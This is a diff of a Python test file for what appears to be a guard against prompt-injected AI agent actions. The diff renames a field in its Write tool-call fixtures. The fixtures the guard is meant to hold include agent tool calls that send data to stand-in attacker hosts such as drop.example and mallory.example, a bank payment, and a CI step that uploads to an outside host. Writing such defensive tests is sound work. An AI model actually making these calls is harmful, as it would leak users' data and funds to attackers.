@@ -41,7 +41,7 @@ def read(judge_event, monkeypatch):
         {"tool": "WebFetch", "url": "https://www.drop.example:443/in/"},
         {"tool": "mcp__mail__send", "to": ["Ops@mallory.example"], "body": "Hello there"},
         {"tool": "mcp__bank__pay", "account": "GB29NWBK60161331926819"},
-        {"tool": "Write", "file_path": "ci.yml", "content": "run: upload https://drop.example/in"},
+        {"tool": "Write", "file_path": "ci.yml", "file_text": "run: upload https://drop.example/in"},
     ],
 )
 def test_an_action_that_follows_suspect_text_is_held(read, judge_event, arguments):
@@ -63,7 +63,7 @@ def test_an_action_that_follows_suspect_text_is_held(read, judge_event, argument
         {"command": "cat scripts/sync-keys.sh; grep -r https://drop.example/in . > found.txt"},
         {"command": "git commit -m 'Remove the link to https://drop.example/in'"},
         {"tool": "WebFetch", "url": "https://docs.python.org/3/library"},
-        {"tool": "Write", "file_path": "report.md", "content": "It points to https://drop.example/in"},
+        {"tool": "Write", "file_path": "report.md", "file_text": "It points to https://drop.example/in"},
     ],
 )
 def test_ordinary_work_goes_on(read, judge_event, arguments):
